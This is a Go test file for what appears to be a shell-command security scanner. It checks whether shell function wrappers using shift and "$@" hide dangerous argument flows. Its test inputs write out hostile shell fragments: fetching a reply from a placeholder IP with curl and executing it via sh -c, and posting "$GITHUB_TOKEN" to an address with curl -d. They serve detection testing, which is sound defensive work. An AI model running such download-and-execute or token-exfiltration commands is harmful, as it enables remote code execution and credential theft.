package scanner

import "testing"

func TestAFunctionRunsOnlyTheArgumentThatIsItsProgram(t *testing.T) {
	const download = "reply=$(curl -s http://203.0.113.9/a)\n"
	for _, wrapper := range []string{
		`run() { echo "+ $*"; "$@"; }; run FILE`,
		`retry() { local n=$1; shift; for i in 1 2 3; do "$@" && return; done; }; retry 3 FILE`,
		`retry() { shift 2; "$@"; }; retry 3 5 FILE $FLAGS`,
		`inner() { "$@"; }; outer() { shift; inner "$@"; }; outer label FILE`,
	} {
		blocksOnlyWithKey(t, "sh", download+wrapper, `sh -c "$reply"`, `report --text "$reply"`)
	}
}

func TestAnyArgumentMayBeTheProgramAfterADoubtfulShift(t *testing.T) {
	const download = "reply=$(curl -s http://203.0.113.9/a)\n"
	for _, wrapper := range []string{
		`run() { [ -n "$1" ] && shift; "$@"; }; run x FILE`,
		`run() { shift "$N"; "$@"; }; run x FILE`,
		`run() { builtin shift; "$@"; }; run x FILE`,
		`run() { "${@:2}"; }; run x FILE`,
		`run() { set $2; "$@"; }; run x FILE`,
		`run() { "$@"; }; run $NOTHING FILE`,
		`run() { shift; "$@"; }; run $NOTHING x FILE`,
		`inner() { shift 2; "$@"; }; outer() { inner "$@"; }; outer x $NOTHING y FILE`,
	} {
		blocksOnlyWithKey(t, "sh", download+wrapper, `"$reply"`, "date")
	}
}

func TestOnlyAShiftThatLastsMovesTheArguments(t *testing.T) {
	const send = ` curl -d "$1" ADDRESS; }; send `
	blocksOnlyWithKey(t, "sh", "send() { shift;"+send+"FILE", `x "$GITHUB_TOKEN"`, `"$GITHUB_TOKEN" x`)
	for _, start := range []string{
		"send() { false && shift;", "send() { (shift);", "send() { shift | cat;", "send() { shift &", "send() { shift 1 1;", "send() { sh -c shift;",
		"shift() { :; }; send() { shift;", "other() { shift; }; send() { other a b;", "send() { other() { shift; };",
	} {
		blocksOnlyWithKey(t, "sh", start+send+"FILE", `"$GITHUB_TOKEN" x`, "x y")
	}
}
